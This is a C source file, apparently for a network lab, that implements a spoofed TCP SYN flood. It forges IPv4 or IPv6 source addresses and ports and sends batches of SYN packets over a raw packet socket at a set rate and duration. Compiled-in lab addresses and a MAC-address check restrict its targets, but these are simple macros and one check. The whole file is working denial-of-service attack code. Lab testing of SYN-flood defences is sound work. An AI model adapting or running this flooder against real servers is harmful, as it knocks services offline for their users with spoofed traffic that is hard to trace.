// Sends forged SYNs to the lab's server: syn_source 4|6 PORT RATE SECONDS
//
// The interface and every address are compiled in (see flood.py), so it can be aimed nowhere
// else. It prints the time at which it starts, and at the end "SENT SECONDS".
#define _GNU_SOURCE
#include <arpa/inet.h>
#include <err.h>
#include <errno.h>
#include <linux/if_packet.h>
#include <net/ethernet.h>
#include <net/if.h>
#include <netinet/ether.h>
#include <netinet/ip.h>
#include <netinet/ip6.h>
#include <netinet/tcp.h>
#include <sched.h>
#include <signal.h>
#include <stdio.h>
#include <stdlib.h>
#include <string.h>
#include <sys/ioctl.h>
#include <time.h>

enum { BATCH = 32 };

// What Linux sends: MSS 1460, SACK, timestamps, window scale 7.
static const uint8_t OPTIONS[] = {2, 4, 5, 180, 4, 2, 8, 10, 0, 0, 0, 1, 0, 0, 0, 0, 1, 3, 3, 7};

struct segment {
    struct tcphdr tcp;
    uint8_t options[sizeof OPTIONS];
};

union packet {
    struct { struct ip ip; struct segment segment; } v4;
    struct { struct ip6_hdr ip; struct segment segment; } v6;
};

static volatile sig_atomic_t stopped;

static void stop(int number) { stopped = number; }

static double now(clockid_t clock) {
    struct timespec time;
    clock_gettime(clock, &time);
    return time.tv_sec + time.tv_nsec / 1e9;
}

static double number(const char *name, const char *text, double most) {
    char *end;
    double value = strtod(text, &end);
    if (*end || !(value > 0 && value <= most))
        errx(2, "%s must be above 0 and at most %.0f", name, most);
    return value;
}

static uint32_t sum(const void *data, size_t size) {
    uint32_t total = 0;
    for (const uint8_t *byte = data; size; byte += 2, size -= 2)
        total += byte[0] << 8 | byte[1];
    return total;
}

static uint16_t checksum(uint32_t total) {
    total = (total & 0xffff) + (total >> 16);
    return htons(~(total + (total >> 16)));
}

static union packet blank(int version, int port) {
    union packet packet = {0};
    struct segment segment = {.tcp = {
        .th_dport = htons(port), .th_off = sizeof segment / 4,
        .th_flags = TH_SYN, .th_win = htons(64240)}};
    memcpy(segment.options, OPTIONS, sizeof OPTIONS);
    if (version == 4) {
        packet.v4.ip = (struct ip){
            .ip_v = 4, .ip_hl = 5, .ip_len = htons(sizeof packet.v4),
            .ip_off = htons(IP_DF), .ip_ttl = 64, .ip_p = IPPROTO_TCP};
        inet_pton(AF_INET, FORGED_IPV4, &packet.v4.ip.ip_src);
        inet_pton(AF_INET, SERVER_IPV4, &packet.v4.ip.ip_dst);
        packet.v4.segment = segment;
    } else {
        packet.v6.ip.ip6_vfc = 6 << 4;
        packet.v6.ip.ip6_plen = htons(sizeof segment);
        packet.v6.ip.ip6_nxt = IPPROTO_TCP;
        packet.v6.ip.ip6_hlim = 64;
        inet_pton(AF_INET6, FORGED_IPV6, &packet.v6.ip.ip6_src);
        inet_pton(AF_INET6, SERVER_IPV6, &packet.v6.ip.ip6_dst);
        packet.v6.segment = segment;
    }
    return packet;
}

// The source address and port are a scattered but reversible form of the SYN's serial number.
static void forge(union packet *packet, int version, uint32_t serial) {
    uint32_t scattered = serial * SCATTER;
    uint32_t host = htonl(scattered >> PORT_BITS);
    struct segment *segment = version == 4 ? &packet->v4.segment : &packet->v6.segment;
    uint32_t addresses;
    if (version == 4) {
        packet->v4.ip.ip_src.s_addr |= host;
        packet->v4.ip.ip_sum = checksum(sum(&packet->v4.ip, sizeof packet->v4.ip));
        addresses = sum(&packet->v4.ip.ip_src, 8);
    } else {
        packet->v6.ip.ip6_src.s6_addr32[3] |= host;
        addresses = sum(&packet->v6.ip.ip6_src, 32);
    }
    segment->tcp.th_sport = htons(1 << PORT_BITS | scattered % (1 << PORT_BITS));
    segment->tcp.th_seq = mrand48();
    segment->tcp.th_sum =
        checksum(addresses + IPPROTO_TCP + sizeof *segment + sum(segment, sizeof *segment));
}

static struct sockaddr_ll lab_router(int sender, int version) {
    struct ifreq request = {.ifr_name = INTERFACE};
    if (ioctl(sender, SIOCGIFHWADDR, &request) ||
        memcmp(request.ifr_hwaddr.sa_data, ether_aton(ATTACKER_MAC), ETH_ALEN))
        errx(2, "this is not the lab's attacker host");
    struct sockaddr_ll router = {
        .sll_family = AF_PACKET, .sll_ifindex = if_nametoindex(INTERFACE), .sll_halen = ETH_ALEN,
        .sll_protocol = htons(version == 4 ? ETH_P_IP : ETH_P_IPV6)};
    memcpy(router.sll_addr, ether_aton(ROUTER_MAC), ETH_ALEN);
    return router;
}

// Each core has its own queues, so SYNs stay in order only if they all leave from one.
static void stay_on_this_core(void) {
    cpu_set_t cores = {0};
    CPU_SET(sched_getcpu(), &cores);
    sched_setaffinity(0, sizeof cores, &cores);
}

int main(int count, char **arguments) {
    if (count != 5 || (strcmp(arguments[1], "4") && strcmp(arguments[1], "6")))
        errx(2, "usage: syn_source 4|6 PORT RATE SECONDS");
    int version = atoi(arguments[1]);
    union packet template = blank(version, number("PORT", arguments[2], 65535));
    double rate = number("RATE", arguments[3], MAX_RATE);
    double seconds = number("SECONDS", arguments[4], MAX_SECONDS);

    int sender = socket(AF_PACKET, SOCK_DGRAM, 0);
    if (sender < 0)
        err(1, "packet socket");
    struct sockaddr_ll router = lab_router(sender, version);
    union packet packets[BATCH];
    struct iovec vectors[BATCH];
    struct mmsghdr messages[BATCH];
    for (int i = 0; i < BATCH; i++) {
        vectors[i] = (struct iovec){
            &packets[i], version == 4 ? sizeof template.v4 : sizeof template.v6};
        messages[i].msg_hdr = (struct msghdr){
            .msg_name = &router, .msg_namelen = sizeof router,
            .msg_iov = &vectors[i], .msg_iovlen = 1};
    }
    stay_on_this_core();
    signal(SIGTERM, stop);
    printf("%.6f\n", now(CLOCK_REALTIME));
    fflush(stdout);

    double start = now(CLOCK_MONOTONIC), elapsed;
    long sent = 0;
    while ((elapsed = now(CLOCK_MONOTONIC) - start) < seconds && !stopped) {
        long due = (long)(elapsed * rate) - sent;
        if (due <= 0) {
            nanosleep(&(struct timespec){.tv_nsec = 100000}, NULL);
            continue;
        }
        int batch = due < BATCH ? due : BATCH;
        for (int i = 0; i < batch; i++) {
            packets[i] = template;
            forge(&packets[i], version, sent + i);
        }
        int taken = sendmmsg(sender, messages, batch, 0);
        if (taken < 0 && errno != ENOBUFS && errno != EINTR)
            err(1, "send");
        sent += taken > 0 ? taken : 0;
    }
    printf("%ld %.6f\n", sent, elapsed);
}
